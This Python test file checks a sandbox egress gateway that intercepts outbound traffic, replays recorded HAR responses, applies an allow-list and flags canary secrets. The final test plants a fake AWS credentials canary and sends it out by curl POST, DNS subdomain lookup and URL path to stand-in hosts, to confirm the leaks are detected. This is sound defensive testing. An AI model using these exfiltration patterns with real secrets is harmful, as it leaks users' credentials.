"""The sink plays the internet, and nothing leaves."""

import base64
import hashlib
import json

import pytest

from tests.gateway.world import PUBLIC

CANARY = "STOCKADEFAKE" + "A2" * 14
LARGE = bytes(range(256)) * 2000


def entry(url, status=200, headers=(), **content):
    listed = [{"name": name, "value": value} for name, value in headers]
    return {
        "request": {"method": "GET", "url": url},
        "response": {"status": status, "headers": listed, "content": content},
    }


@pytest.fixture(scope="module")
def cell(world):
    entries = [
        entry(
            "https://news.example.test/a?b=1", 201, [("X-From", "har"), ("Content-Encoding", "br")], text="caf\u00e9"
        ),
        entry("http://news.example.test/poll", text="first"),
        entry("http://news.example.test/poll", text="second"),
        entry("https://news.example.test/large", text=base64.b64encode(LARGE).decode(), encoding="base64"),
        entry("https://news.example.test/empty", 204),
    ]
    (har := world.folder / "site.har").write_text(json.dumps({"log": {"entries": entries}}))
    allow = ["files.example.test:80", {"to": "old.example.test:80", "expires": "2020-01-01"}]
    with world.cell(egress={"sink": {"har": str(har)}, "allow": allow}) as cell:
        yield cell


@pytest.mark.parametrize("scheme", ["http", "https"])
def test_any_name_is_answered_and_what_was_sent_is_recorded(cell, servers, scheme):
    body = "x" * 5000
    assert cell.curl("-HX-Note: seen", "-d", body, f"{scheme}://other.example.test/{scheme}").stdout == "OK\n"
    fields = cell.saw("net.request", host="other.example.test", path=f"/{scheme}", sink=True, outside=False)
    assert (fields["method"], fields["body"], fields["body_bytes"]) == ("POST", body[:2048], 5000)
    assert fields["body_sha256"] == hashlib.sha256(body.encode()).hexdigest()
    assert "X-Note: seen" in fields["headers"]
    assert servers.untouched()


def test_bytes_that_are_not_text_are_told_from_their_spelling(cell):
    sent = r"\xff" + "\udcff"
    cell.curl(f"-HX-Note: {sent}", "--data-binary", sent, "http://other.example.test/bytes")
    fields = cell.saw("net.request", path="/bytes")
    assert fields["body"] == sent and f"X-Note: {sent}" in fields["headers"]
    cell.curl(f"-HHost: {sent}", "-o/dev/null", "http://other.example.test/host")
    assert cell.saw("net.request", path="/host")["reason"] == f"HTTP for another host, {sent}"


def test_pythons_strictest_verification_accepts_the_runs_authority(cell):
    script = """import ssl, urllib.request as u
c = ssl.create_default_context(); c.verify_flags |= ssl.VERIFY_X509_STRICT
print(u.urlopen("https://" + "long" * 15 + ".example.test/", context=c).status)"""
    assert cell.run("python3", "-c", script).stdout == "200\n"


def test_recorded_responses_are_replayed_in_order(cell, tmp_path):
    answer = cell.curl("-i", "https://news.example.test/a?b=1").stdout
    assert answer == "HTTP/1.1 201 Created\nX-From: har\nContent-Length: 5\n\ncaf\u00e9"
    assert cell.curl(*["http://news.example.test/poll"] * 3).stdout == "firstsecondsecond"
    cell.curl("https://news.example.test/large", "-o", tmp_path / "large")
    assert (tmp_path / "large").read_bytes() == LARGE
    assert cell.curl("-w%{http_code}", "https://news.example.test/empty").stdout == "204"
    assert cell.curl("https://news.example.test/a?b=2").stdout == "OK\n"
    cell.saw("net.request", path="/a?b=1", replayed=True)
    cell.saw("net.request", path="/a?b=2", replayed=False)


def test_the_allow_list_comes_first_and_addresses_stay_refused(cell):
    assert cell.curl("http://files.example.test/").stdout == "hello"
    assert cell.curl("http://old.example.test/").returncode == 6
    assert cell.curl(f"http://{PUBLIC}/").returncode == 7
    assert cell.curl("http://other.example.test:8080/").returncode == 7


def test_another_runs_authority_is_not_trusted(world, cell, tmp_path):
    other = world.run_state(egress={"sink": True})
    (tmp_path / "other.pem").write_bytes(other.files[other.environment["SSL_CERT_FILE"]])
    assert cell.curl("--cacert", tmp_path / "other.pem", "https://other.example.test/").returncode == 60
    assert not any(b"PRIVATE KEY" in content for content in cell.gateway.files.values())


def test_a_canary_is_seen_wherever_it_is_sent(world, cell):
    world.call(cell.gateway.look_for, CANARY, "/root/.aws/credentials")
    planted = {"path": "/root/.aws/credentials"}
    cell.curl("-d", f"key={CANARY}", "https://drop.example.test/")
    cell.saw("canary.sent", host="drop.example.test", outside=False, **planted)
    cell.run("getent", "hosts", f"{CANARY.lower()}.example.test")
    cell.saw("canary.sent", host=f"{CANARY.lower()}.example.test", outside=False, **planted)
    cell.curl("-HHost: elsewhere.test", f"http://files.example.test/{CANARY}")
    cell.saw("canary.sent", host="files.example.test", outside=False, **planted)
    assert not cell.found("canary.sent", outside=True)
    world.call(cell.gateway.look_for, CANARY, "/root/.aws/credentials", "another-cell")
    cell.curl(f"http://files.example.test/{CANARY}")
    cell.saw("canary.sent", host="files.example.test", outside=True, owner="another-cell")
